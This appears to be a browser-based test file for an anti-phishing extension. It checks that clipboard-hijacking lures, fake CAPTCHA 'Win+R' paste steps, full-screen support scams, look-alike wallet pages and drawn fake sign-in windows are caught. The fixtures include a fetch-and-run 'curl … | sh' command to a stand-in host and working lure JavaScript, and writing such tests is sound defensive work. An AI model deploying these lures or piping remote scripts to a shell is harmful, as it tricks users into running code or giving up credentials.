/** What only a browser can show of today's lures: the clipboard, full screen, and styles from a style sheet. */
import { describe, expect, test } from 'vitest';
import { focusOn, pressWithControl, valueIn } from '../guard/question.ts';
import { BROWSERS } from '../harness/session.ts';
import { freshDoubtedUrl, freshHonestUrl, WHITELISTED } from '../harness/sites.ts';
import { until } from '../harness/until.ts';
import { useSession } from '../harness/use-session.ts';

const COMMAND = 'powershell -c echo stand-in';
const INSTALL = 'curl -fsSL https://get.example.org/stand-in | sh';
const BLOG = `<!doctype html><meta charset="utf-8"><title>Glazing notes</title>${'<p>On <a href="/kilns">kilns</a>, and on <b>clay</b>.</p>'.repeat(300)}`;
const button = (script, before = '') =>
  `${BLOG}${before}<button id="go">Go on</button><script>go.onclick = () => { ${script} }</script>`;
const fromBox = (text) =>
  `const box = document.createElement('textarea'); box.value = '${text}'; document.body.append(box); box.select(); document.execCommand('copy'); box.remove()`;
const swapped = (text) =>
  `document.addEventListener('copy', (event) => { event.clipboardData.setData('text/plain', '${text}'); event.preventDefault(); event.stopImmediatePropagation() })`;

describe.each(BROWSERS)('lures in %s', (name) => {
  const session = useSession(name);

  /** Resolves once the reader has started. */
  async function open(html, url = `${freshHonestUrl()}notes/`) {
    session.web.route(url, html);
    const tab = await session.open(url);
    const hasReader = async (tabId) => {
      const has = async (world, func) =>
        (await chrome.scripting.executeScript({ target: { tabId }, world, func }))[0].result;
      return (
        (await has('ISOLATED', () => 'phishMatchReader' in globalThis)) &&
        has('MAIN', () => Symbol.for('phishmatch-copy') in DataTransfer)
      );
    };
    await until('the reader', async () => session.inExtension(hasReader, await session.tabId(url)));
    return tab;
  }

  async function clipboard() {
    const url = `${WHITELISTED}paste`;
    session.web.route(url, '<textarea id="field" onpaste="setTimeout(() => this.className = `pasted`)"></textarea>');
    const tab = await session.open(url);
    await focusOn(tab);
    await pressWithControl(tab, 'v');
    await tab.waitFor('.pasted');
    const text = await valueIn(tab);
    await tab.close();
    return text;
  }

  test('a shown command is copied, in each way, and stays there when hidden ones are refused', async () => {
    const shown = `<pre>$ <span>curl</span> -fsSL https://get.<b>example</b>.org/stand-in | sh</pre>`;
    for (const [at, script] of [`navigator.clipboard.writeText('${INSTALL} #0')`, fromBox(`${INSTALL} #1`)].entries()) {
      const tab = await open(button(script, shown));
      await tab.click('#go');
      expect(await clipboard()).toBe(`${INSTALL} #${at}`);
      expect(await session.ask('judgeTab', { tabId: await session.tabId(await tab.url()) })).toMatchObject({
        verdict: 'allow',
      });
    }
    for (const [html, url] of [
      [button(`navigator.clipboard.writeText('${COMMAND}')`)],
      [button(fromBox(COMMAND)), freshHonestUrl().replace('https', 'http')],
      [
        button(
          `${swapped(COMMAND)}; getSelection().selectAllChildren(code); document.execCommand('copy')`,
          '<pre id="code">npm install x</pre>',
        ),
      ],
      [
        button(
          `getSelection().selectAllChildren(code); document.execCommand('copy')`,
          `<pre id="code">ls; <span style="position:absolute;left:-9999px">${INSTALL}</span></pre>`,
        ),
      ],
    ]) {
      const tab = await open(html, url);
      await tab.click('#go');
      await tab.waitForWarning();
      expect(await tab.text('h1')).toContain('harmful command');
      expect(['', `${INSTALL} #1`]).toContain((await clipboard()).trim());
    }
  });

  test.each([
    [
      'as an item',
      button(
        `navigator.clipboard.write([new ClipboardItem({ 'text/plain': new Blob(['${COMMAND}'], { type: 'text/plain' }) })])`,
      ),
    ],
    [
      'that only its steps give away',
      `<title>Check</title><button id="go" onclick="navigator.clipboard.writeText('echo stand-in').then(() => steps.hidden = false)">I am not a robot</button><p id="steps" hidden>Press Win+R, then Ctrl+V, then Enter.</p>`,
    ],
  ])('takes back a command %s', async (_, html) => {
    const tab = await open(html);
    await tab.click('#go');
    await tab.waitForWarning();
    expect((await clipboard()).trim()).toBe('');
  });

  test('replaces a support scam once it takes the whole screen, which ends full screen', async () => {
    const alarm =
      '<title>Windows Support</title><h1 id="go" onclick="document.documentElement.requestFullscreen()">Spyware found. Call +1 (800) 555-0100</h1>';
    const tab = await open(alarm);
    await tab.click('#go');
    await tab.waitForWarning();
    expect(await tab.text('h1')).toContain('false alarm');
    const states = () => session.inExtension(async () => (await chrome.windows.getAll()).map(({ state }) => state));
    await expect.poll(states).not.toContain('fullscreen');
    expect(await tab.evaluate(() => document.fullscreenElement)).toBeNull();
  });

  test('a page that looks like an article is read at once at a doubted address, and elsewhere at the first press', async () => {
    const copy = `<title>MetaMask® Login</title><h1>MetaMask</h1>${BLOG}<p>© 2026 MetaMask</p>`;
    const url = freshDoubtedUrl();
    session.web.route(url, copy);
    await (await session.follow(url)).waitForWarning();
    const tab = await open(`${copy}<button id="go">Connect wallet</button>`);
    await tab.click('#go');
    await tab.waitForWarning();
  });

  test('blocks a window that a long page draws around a frame', async () => {
    const frame = `${freshHonestUrl()}form`;
    session.web.route(frame, '<title>Sign in</title><input type="password" placeholder="Password">');
    const drawn = `<div class="w"><p>Sign in <b>✕</b></p><p><span>accounts.google.com</span><span>/signin</span></p><iframe src="${frame}"></iframe></div>`;
    const tab = await open(
      button(`go.insertAdjacentHTML('afterend', '${drawn}')`, '<style>.w { position: fixed; top: 0 }</style>'),
    );
    await tab.click('#go');
    await tab.waitForWarning();
    expect(await tab.text('main')).toContain('only drawn in the page');
  });
});
